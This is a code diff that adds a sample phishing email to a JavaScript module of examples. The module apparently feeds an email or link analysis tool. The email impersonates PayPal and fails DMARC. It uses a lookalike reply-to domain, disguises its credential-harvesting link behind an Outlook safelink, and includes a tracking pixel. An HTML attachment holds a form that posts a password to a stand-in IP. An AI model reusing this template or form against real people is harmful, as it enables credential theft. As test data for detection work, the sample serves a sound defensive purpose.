@@ -8,3 +8,29 @@ export const EXAMPLES = {
     "https://reports.s3.amazonaws.com/2026/q4.pdf?X-Amz-Algorithm=AWS4-HMAC-SHA256&X-Amz-Credential=AKIDEXAMPLE%2F20260101%2Fus-east-1%2Fs3%2Faws4_request&X-Amz-Date=20260101T000000Z&X-Amz-Expires=3600&X-Amz-SignedHeaders=host&X-Amz-Signature=ab12ab12ab12ab12ab12ab12ab12ab12",
   "connection string": "postgresql://report:sun@rise@db.example.com:5433/sales?sslmode=require",
 };
+
+export const EXAMPLE_MAIL = `Authentication-Results: mx.corp.example; spf=pass smtp.mailfrom=bounce.mailer.example;
+ dkim=none; dmarc=fail header.from=account-notice.example
+Return-Path: <b-4471@bounce.mailer.example>
+From: "PayPal Service" <service@account-notice.example>
+Reply-To: <desk@paypa1.example>
+To: alice@corp.example
+Subject: Your account is on hold
+Date: Mon, 04 Jan 2027 09:12:00 +0100
+MIME-Version: 1.0
+Content-Type: multipart/mixed; boundary=b
+
+--b
+Content-Type: text/html
+
+<img src="https://cdn.mailer.example/logo.png">
+<p>Confirm your details at <a href="https://eur01.safelinks.protection.outlook.com/?url=https%3A%2F%2Fpaypal.com.signin.example%2Fverify%3Fu%3DYWxpY2VAY29ycC5leGFtcGxl&amp;data=05">https://www.paypal.com/signin</a>.
+<p><a href="https://www.paypal.com/privacy">Privacy</a>
+<img src="https://cdn.mailer.example/open.gif?id=4471">
+--b
+Content-Type: text/html; name="Statement.htm"
+Content-Disposition: attachment; filename="Statement.htm"
+
+<form action="http://203.0.113.9/collect.php"><input type="password" name="p"></form>
+--b--
+`;
